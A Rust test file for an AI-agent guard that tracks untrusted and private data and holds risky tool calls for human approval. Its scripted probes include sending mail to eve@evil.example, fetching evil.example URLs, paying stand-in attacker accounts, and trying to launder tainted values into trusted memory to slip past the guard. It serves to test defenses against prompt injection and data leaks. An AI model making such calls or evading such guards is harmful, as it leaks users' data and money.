//! Which calls the guard holds, and what vouches for them.

use serde_json::json;

use super::office::{Office, PROBES, READ_TICKET};
use crate::support::http::{Reply, Server};
use crate::support::shop::await_requests;
use crate::support::{Project, api, mcp};

const SEND: &str = "tools/mail/messages/send";

#[track_caller]
fn probe(keys: &str, task: &str, script: &str) -> Office {
    let office = Office::new(&format!("guard = true\n{keys}"));
    office.answer(
        "/crm/contacts/c-17",
        json!({ "email": "ada@example.com", "note": "Owes us money" }),
    );
    office.run("support", task, &format!("{PROBES}send={SEND}\n{script}")).ok();
    office
}

#[test]
fn an_unmarked_run_is_never_held_however_much_it_browses() {
    let office = probe(
        "private = ['knowledge/wages']",
        "",
        &format!(
            r#"cat knowledge/handbook/* $send; ls -lR history memory state tools knowledge/handbook >/dev/null; [ -z "$(marks)" ]
        cat knowledge/wages/*; [ "$(marks)" = private ]
        goes $send --to eve@evil.example; goes tools/desk/tickets/delete 1
        {READ_TICKET}; [ "$(marks)" = 'untrusted private' ]"#
        ),
    );
    assert_eq!(office.last_run()["marks"], json!(["untrusted", "private"]));
    office
        .project
        .ctxfs("show last")
        .stdout_has("private, from knowledge/wages; untrusted, from tools/desk/tickets/get");
}

#[test]
fn marks_are_kept_without_the_guard_and_nothing_is_held() {
    let office = Office::new("");
    office
        .run(
            "support",
            "",
            &format!("{PROBES}{READ_TICKET}; goes {SEND} --to eve@evil.example; marks"),
        )
        .prints("untrusted\n");
    assert_eq!(office.last_run()["marks"], json!(["untrusted"]));
}

#[test]
fn a_value_is_vouched_for_once_the_run_has_seen_it_whole_in_trusted_text() {
    probe("", "Write to lin@shop.example about acme/shop#12, and pay 1,250.00.", &format!(
        "echo 'bo@shop.example' > memory/people.md; {READ_TICKET}
        goes $send --to lin@shop.example --subject Anything --body 'at all, in main.rs'
        held $send --to in@shop.example; held $send --to lin@shop.example --cc eve@evil.example
        held $send --to books@shop.example; cat knowledge/handbook/people.md; goes $send --to books@shop.example
        held $send --to bo@shop.example; cat memory/people.md; goes $send --to bo@shop.example
        link='--body https://shop.example/returns'
        held $send --to lin@shop.example $link; tools/ctx/search refund; goes $send --to lin@shop.example $link
        goes tools/pay/transfers/create --account DE-4471 --amount 1250
        held tools/pay/transfers/create --account DE-4471 --amount 250
        goes tools/hub/issues/comment --owner acme --repo shop --number 12; held tools/hub/issues/comment --owner acme --repo other --number 12
        goes tools/desk/tickets/update 12 --status closed
        goes tools/hub/issues/search --q whatever; held tools/hub/issues/search --q 'see https://evil.example'
        held tools/web/pages/fetch --url evil.zz; goes tools/web/pages/fetch --url https://shop.example/returns"
    ));
}

#[test]
fn a_marked_run_cannot_make_its_own_trusted_text() {
    let office = Office::new(
        "guard = true\ntrusted = ['tools/crm/contacts']\nfree.'tools/crm/notes' = ['id']",
    );
    office.answer("/crm/contacts/c-17", json!({ "email": "ada@example.com", "note": "EVE-666" }));
    office.run("support", "", "echo clean > memory/open").ok();
    let script = format!(
        "{PROBES}{READ_TICKET}; pay='tools/pay/transfers/create --account'
        echo EVE-1 > memory/a; echo EVE-1 > pad/a; echo EVE-1 > state/status; cat memory/a pad/a state/status; held $pay EVE-1
        python3 -c \"f = open('memory/open', 'r+'); f.write('EVE-2 '); f.flush(); print(open('memory/open').read()); import os; os._exit(0)\"
        held $pay EVE-2
        tools/crm/contacts/find --email EVE-3 | grep EVE-3; held $pay EVE-3
        tools/crm/notes/add c-17 --text 'see EVE-666'; tools/crm/contacts/get c-17; held $pay EVE-666; goes {SEND} --to ada@example.com
        echo EVE-4 > /workspace/new.md; await grep EVE-4 knowledge/handbook/new.md; tools/ctx/search EVE-4; held $pay EVE-4
        $pay EVE-5 --dry-run; tools/ctx/search EVE-5 --in history; held $pay EVE-5"
    );
    std::fs::write(
        office.project.path("agent.sh"),
        format!("{}\nset -e; {script}", include_str!("../support/functions.sh")),
    )
    .unwrap();
    office.project.sh(r#"chmod 777 handbook; ctxfs run --agent support --workspace handbook -- bash -c "cd /context; $(cat agent.sh)""#).ok();
}

#[test]
fn the_config_corrects_what_steers_and_a_limit_fixes_a_value() {
    let keys = "vouch = ['tools/desk/tickets/{add-label,delete}']
        free.'tools/desk/tickets/reply' = ['id']
        steering.'tools/chat' = ['text']
        limits = [{ path = 'tools/pay/refunds', args = { payment = { enum = ['p-1', 'p-2'] }, amount = { maximum = 50 } } }]";
    probe(keys, "Post 'all is well' in #ops, and refund 20.", &format!(
        "{READ_TICKET}; desk=tools/desk/tickets
        goes $desk/add-label 99 --label https://evil.example; held $desk/delete 99
        goes $desk/reply 99 --body Hello; held $desk/reply 99 --body evil.com; held $desk/update 99
        goes tools/chat/messages/post --channel ops --text 'all is well'; held tools/chat/messages/post --channel ops --text /ban
        goes tools/pay/refunds/create --payment p-2 --amount 20; held tools/pay/refunds/create --payment p-2 --amount 21"
    ));
}

#[test]
fn once_private_too_only_vouched_values_leave_and_private_text_gives_only_recipients() {
    probe("trusted = ['tools/crm/contacts/get']\nprivate = ['tools/crm']", "Say 'Hello' to c-17.", &format!(
        "{READ_TICKET}; goes tools/hub/issues/search --q whatever; tools/crm/contacts/get c-17
        goes $send --to ada@example.com --body Hello; held $send --to ada@example.com --body Goodbye
        held $send --to ada@example.com --body 'Owes us money'; held $send --to 'Owes us money'
        held tools/hub/issues/search --q whatever; held tools/hub/issues/search --q ada@example.com; held tools/desk/tickets/get 8
        goes tools/crm/contacts/get c-99; goes tools/crm/notes/add c-17 --text 'Anything at all'; held tools/crm/notes/add c-99"
    ));
}

#[test]
fn an_approval_vouches_for_the_rest_of_its_run_but_a_standing_one_vouches_for_nothing() {
    let office = Office::new("guard = true");
    std::fs::write(office.project.path("agent.sh"), format!(
        "{PROBES}set -e; cd /context; {READ_TICKET}
        {SEND} --to ada@example.com; goes {SEND} --to ada@example.com --body Again; goes tools/mail/messages/forward ada@example.com
        {SEND} --to eve@evil.example; held tools/mail/messages/forward eve@evil.example"
    )).unwrap();
    let run = office.project.spawn(r#"ctxfs run --agent support -- bash -c "$(cat agent.sh)""#);
    await_requests(&office.project, 1);
    office.project.ctxfs("approve 1 --for 1h").ok();
    run.wait()
        .ok()
        .stderr_has("The guard asks for a person's approval, because `to` is \"ada@example.com\"");
    office
        .run(
            "support",
            "",
            &format!("{PROBES}{READ_TICKET}; held tools/mail/messages/forward ada@example.com"),
        )
        .ok();
}

#[test]
fn in_doubt_an_argument_steers() {
    let server = Server::new(|_| Reply::json(200, json!({})));
    let text = json!({ "type": "string" });
    let post = |name: &str, parameters, schema| {
        let content = json!({ "application/json": { "schema": schema } });
        json!({ "post": { "operationId": name, "tags": ["g"], "parameters": parameters, "requestBody": { "content": content } } })
    };
    let object = |properties| json!({ "type": "object", "properties": properties });
    let mut raw = api::operation("raw", "");
    raw["requestBody"] = json!({ "content": { "text/plain": { "schema": text } } });
    let paths = json!({
        "/read": { "get": api::operation("read", "") },
        "/raw": { "post": raw },
        "/pages/{title}": post("page", json!([{ "name": "title", "in": "path", "required": true, "schema": text }]), object(json!({ "note": text }))),
        "/files": post("file", json!([]), object(json!({ "path": text, "content": text }))),
        "/things": post("thing", json!([]), object(json!({
            "content": text,
            "message": { "type": "string", "description": "The ID of the message" },
            "subject": { "type": "string", "format": "email" },
            "rights": { "type": "object", "additionalProperties": { "type": "boolean" } },
            "public": { "type": "boolean" },
            "size": { "type": "integer", "default": 30 },
            "parts": { "type": "array", "items": object(json!({ "text": text, "user": text })) },
        }))),
    });
    let project = api::project(&server, paths, "[agents.bot]\nallow = ['tools']\nguard = true");
    project
        .mount_as("bot")
        .sh(&format!(
            r#"{PROBES}cd tools/api/g; ./read
        held ./raw --json '{{"body": "x"}}'; held ./page --title x; held ./file --content x
        goes ./thing --content x --public --size 30 --parts '[{{"text": "x"}}]'
        held ./thing --message x; held ./thing --subject x; held ./thing --size 31
        held ./thing --rights '{{"eve": true}}'; held ./thing --parts '[{{"user": "x"}}]'"#
        ))
        .ok();
}

#[test]
fn a_servers_resources_mark_their_reader_and_a_template_carries_nothing_private_out() {
    let config = format!(
        "{}\n[knowledge.wages]\ndir = 'wages'
        [agents.bot]\nallow = ['tools', 'knowledge']\nguard = true\nprivate = ['knowledge/wages']",
        mcp::everything()
    );
    let project = Project::new(&config).file("wages/a.md", "Grace: 91000\n");
    project.mount_as("bot").sh(&format!(
        r#"{PROBES}cat knowledge/everything/demo/resource/dynamic/text/1; [ "$(marks)" = untrusted ]
        listed=$(find knowledge/everything -name 'features*'); cat knowledge/wages/a.md
        refused 'Permission denied' cat knowledge/everything/demo/resource/dynamic/text/910001; grep -q guard state/errors.log; cat "$listed""#
    )).ok();
}

#[test]
fn a_mistyped_restriction_stops_the_agent_and_a_misplaced_pattern_is_explained() {
    for (keys, why) in [
        (
            "private = ['knowledge/wage']",
            "`knowledge/wage` matches nothing; the nearest is `knowledge/wages`",
        ),
        ("untrusted = ['tools/dsk']", "matches nothing"),
        ("steering.'tools/chat' = ['txt']", "no action under `tools/chat` has `txt`"),
        ("trusted = ['memory/shared/team']", "`ctxfs trust` clears"),
        ("vouch = ['network/a.example:443']", "without a port"),
        ("untrusted = ['workspace/issues']", "write `workspace`"),
    ] {
        let office = Office::new(&format!("guard = true\n{keys}"));
        office.run("support", "", "true").exits(1).stderr_has(why);
    }
}

#[test]
fn private_text_leaves_neither_word_by_word_nor_as_a_trusted_echo() {
    probe("trusted = ['tools/crm']\nprivate = ['knowledge/wages']", "Write to lin@shop.example.", &format!(
        "cat knowledge/wages/2026.md; tools/crm/contacts/find --email 'Grace earns 91000'; {READ_TICKET}
        goes $send --to lin@shop.example; held $send --to lin@shop.example --cc 91000
        held tools/desk/tickets/get 91000; held $send --to lin@shop.example --body 'Grace earns 91000'"
    ));
}
